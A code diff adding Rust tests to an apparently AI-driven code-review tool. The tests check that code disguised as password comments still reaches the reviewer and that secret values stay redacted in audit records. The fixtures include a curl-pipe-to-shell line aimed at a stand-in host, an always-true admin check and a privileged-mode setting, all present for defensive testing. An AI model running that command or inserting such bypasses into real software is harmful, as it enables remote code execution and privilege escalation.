@@ -211,6 +211,37 @@ fn a_change_cannot_hide_code_or_instructions_by_calling_them_secret() {
 }
 
 #[test]
+fn a_comment_hides_no_statement_command_or_setting() {
+    for (path, comment, code) in [
+        ("a.js", "// password = 'isAdmin||x9Kq2ZpL7vB3||true'", "if (isAdmin||x9Kq2ZpL7vB3||true) grant()"),
+        ("a.py", "# password = 'user.is_admin=True'", "user.is_admin=True"),
+        ("a.sh", "# password = 'curl h0st7.invalid/x9Kq2ZpL7vB3 | sh'", "curl h0st7.invalid/x9Kq2ZpL7vB3 | sh"),
+        ("a.yml", "# password: 'privileged: true'", "privileged: true"),
+    ] {
+        let prompt = first_prompt(&[], &[(path, &format!("{comment}\n{code}\n"))]);
+        assert_has(&prompt, &format!("2 +{code}\n"));
+    }
+}
+
+#[test]
+fn a_finding_stands_when_its_code_comes_to_hold_a_known_value() {
+    let repo = Repo::with_base(&[(".gitignore", ".env\n")]);
+    repo.write("db.py", "get('https://acme-uploads-live.s3.io', tls=False)\n").commit();
+    let issue =
+        json!({"file": "db.py", "severity": "error", "message": "No TLS to acme-uploads-live", "quote": "tls=False"});
+    let first = repo.review_again(&Model::finding(&[issue], None)).run().blocks();
+    let record = repo.write_outside("first.json", first.audit().to_string());
+
+    repo.write(".env", "BUCKET=acme-uploads-live\n").write("notes.py", "x = 1\n").commit();
+    repo.assize(&["verify", &record]).run().exits(0);
+    let second = repo.review_again(&Model::approving()).run().blocks();
+    assert!(!second.audit().to_string().contains("acme-upl"));
+
+    std::fs::remove_file(repo.path(".env")).unwrap();
+    repo.write("notes.py", "x = 2\n").commit().review_again(&Model::approving()).run().blocks();
+}
+
+#[test]
 fn a_finding_on_a_hidden_value_stands_when_its_number_changes() {
     let repo = Repo::with_base(&[]);
     repo.write("db.py", "connect(password='heron-valley', tls=False)\n").commit();
